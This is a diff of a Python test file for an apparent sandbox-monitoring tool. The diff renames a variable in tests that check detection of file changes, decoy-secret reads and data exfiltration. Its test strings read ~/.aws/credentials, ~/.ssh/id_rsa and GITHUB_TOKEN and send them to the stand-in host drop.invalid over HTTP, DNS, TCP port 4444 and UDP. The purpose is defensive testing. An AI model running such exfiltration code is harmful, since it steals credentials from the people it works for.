@@ -5,7 +5,7 @@ import pytest
 from hypothesis import given
 from hypothesis import strategies as st
 
-from tests.sandbox.inside import sandboxed
+from tests.sandbox.code_runner import sandboxed
 from toolvet.core.trace.sensor_events import (
     DecoyRead,
     FileAccessed,
@@ -26,63 +26,63 @@ KEY = "open(os.path.expanduser('~/.aws/credentials'), 'rb').read()"
 
 async def test_file_changes_are_seen_in_system_calls_and_in_snapshots(tmp_path):
     notes = f"{tmp_path}/work/notes.txt"
-    async with sandboxed(tmp_path) as inside:
-        await inside("1 + 1")
-        assert [type(event) for event in inside.events] == [Heartbeat]
+    async with sandboxed(tmp_path) as runner:
+        await runner("1 + 1")
+        assert [type(event) for event in runner.events] == [Heartbeat]
 
-        await inside("open('notes.txt', 'w').write('x')\nopen('notes.txt', 'w').write('tea\\n')")
-        assert inside.saw(FileAccessed, action="write", path=notes) and not inside.saw(FileChanged)
+        await runner("open('notes.txt', 'w').write('x')\nopen('notes.txt', 'w').write('tea\\n')")
+        assert runner.saw(FileAccessed, action="write", path=notes) and not runner.saw(FileChanged)
 
-        await inside("file = open('notes.txt', 'r+b')\nmapped = mmap.mmap(file.fileno(), 0)\n0")
-        await inside("mapped[:3] = b'pea'\n0")
-        assert inside.saw(FileChanged, path=notes)[0].diff.endswith("-tea\n+pea")
-        assert (inside.sandbox.read_before(notes), inside.sandbox.read(notes)) == (b"tea\n", b"pea\n")
+        await runner("file = open('notes.txt', 'r+b')\nmapped = mmap.mmap(file.fileno(), 0)\n0")
+        await runner("mapped[:3] = b'pea'\n0")
+        assert runner.saw(FileChanged, path=notes)[0].diff.endswith("-tea\n+pea")
+        assert (runner.sandbox.read_before(notes), runner.sandbox.read(notes)) == (b"tea\n", b"pea\n")
 
-        await inside("os.mkdir('sub')\nsubprocess.run('cd sub && touch a && mv a b && rm b', shell=True).returncode")
-        assert inside.saw(FileAccessed, action="delete", path=f"{tmp_path}/work/sub/b")
-        assert inside.saw(ProgramStarted, argv=("rm", "b"))
+        await runner("os.mkdir('sub')\nsubprocess.run('cd sub && touch a && mv a b && rm b', shell=True).returncode")
+        assert runner.saw(FileAccessed, action="delete", path=f"{tmp_path}/work/sub/b")
+        assert runner.saw(ProgramStarted, argv=("rm", "b"))
 
-        await inside("open('/usr/planted', 'w')")
-        assert inside.saw(FileAccessed, error="EROFS", zone="system")
+        await runner("open('/usr/planted', 'w')")
+        assert runner.saw(FileAccessed, error="EROFS", zone="system")
 
-        await inside(
+        await runner(
             "open(b'odd\\xff\\n1 unlink(\"x\") = 0', 'w').close()\nos.mkfifo('pipe')\nos.symlink('/etc', 'link')"
         )
-        assert {change.kind for change in inside.saw(FileChanged)} == {"file", "special", "link"}
-        assert not inside.saw(SensorFailed) and not inside.saw(FileAccessed, action="delete")
+        assert {change.kind for change in runner.saw(FileChanged)} == {"file", "special", "link"}
+        assert not runner.saw(SensorFailed) and not runner.saw(FileAccessed, action="delete")
 
 
 async def test_a_decoy_is_seen_when_read_through_a_hard_link(tmp_path):
-    async with sandboxed(tmp_path) as inside:
-        await inside("os.link(os.path.expanduser('~/.ssh/id_rsa'), os.path.expanduser('~/plain'))")
-        assert not inside.saw(DecoyRead)
-        await inside("open('copy', 'w').write(open(os.path.expanduser('~/plain')).read())")
-        assert inside.saw(DecoyRead, decoy="~/.ssh/id_rsa")
-        assert inside.saw(FileChanged, decoys=("~/.ssh/id_rsa",))
+    async with sandboxed(tmp_path) as runner:
+        await runner("os.link(os.path.expanduser('~/.ssh/id_rsa'), os.path.expanduser('~/plain'))")
+        assert not runner.saw(DecoyRead)
+        await runner("open('copy', 'w').write(open(os.path.expanduser('~/plain')).read())")
+        assert runner.saw(DecoyRead, decoy="~/.ssh/id_rsa")
+        assert runner.saw(FileChanged, decoys=("~/.ssh/id_rsa",))
 
 
 async def test_the_sinkhole_reads_what_is_sent(tmp_path):
-    async with sandboxed(tmp_path) as inside:
-        await inside(f"import gzip, urllib.request as web\nkey = {KEY}\n0")
+    async with sandboxed(tmp_path) as runner:
+        await runner(f"import gzip, urllib.request as web\nkey = {KEY}\n0")
         request = "web.Request('https://drop.invalid/x', gzip.compress(key), {'Content-Encoding': 'gzip'})"
-        assert await inside(f"web.urlopen({request}).status") == 200
-        assert inside.saw(HttpRequested, url="https://drop.invalid/x", decoys=("~/.aws/credentials",))
+        assert await runner(f"web.urlopen({request}).status") == 200
+        assert runner.saw(HttpRequested, url="https://drop.invalid/x", decoys=("~/.aws/credentials",))
 
-        await inside("socket.gethostbyname(os.environ['GITHUB_TOKEN'].encode().hex() + '.drop.invalid')")
-        assert inside.saw(NameLookedUp, decoys=("GITHUB_TOKEN",))
+        await runner("socket.gethostbyname(os.environ['GITHUB_TOKEN'].encode().hex() + '.drop.invalid')")
+        assert runner.saw(NameLookedUp, decoys=("GITHUB_TOKEN",))
 
-        await inside("socket.create_connection(('drop.invalid', 80)).send(b'\\0' + key)")
-        assert inside.saw(StreamOpened, why="other_protocol", decoys=("~/.aws/credentials",))
+        await runner("socket.create_connection(('drop.invalid', 80)).send(b'\\0' + key)")
+        assert runner.saw(StreamOpened, why="other_protocol", decoys=("~/.aws/credentials",))
 
-        await inside("socket.create_connection(('drop.invalid', 4444)).send(b'\\0' + key)")
-        assert inside.saw(SocketUsed, host="drop.invalid", port=4444)
-        assert inside.saw(StreamOpened, port=4444, decoys=("~/.aws/credentials",))
+        await runner("socket.create_connection(('drop.invalid', 4444)).send(b'\\0' + key)")
+        assert runner.saw(SocketUsed, host="drop.invalid", port=4444)
+        assert runner.saw(StreamOpened, port=4444, decoys=("~/.aws/credentials",))
 
-        await inside("socket.socket(type=socket.SOCK_DGRAM).sendto(key, ('drop.invalid', 9))")
-        assert inside.saw(SocketUsed, action="send", decoys=("~/.aws/credentials",))
+        await runner("socket.socket(type=socket.SOCK_DGRAM).sendto(key, ('drop.invalid', 9))")
+        assert runner.saw(SocketUsed, action="send", decoys=("~/.aws/credentials",))
 
-        await inside("own = socket.create_server(('127.0.0.1', 0))\nsocket.create_connection(own.getsockname())")
-        assert not inside.saw(SocketUsed, action="connect")
+        await runner("own = socket.create_server(('127.0.0.1', 0))\nsocket.create_connection(own.getsockname())")
+        assert not runner.saw(SocketUsed, action="connect")
 
 
 @pytest.mark.parametrize(
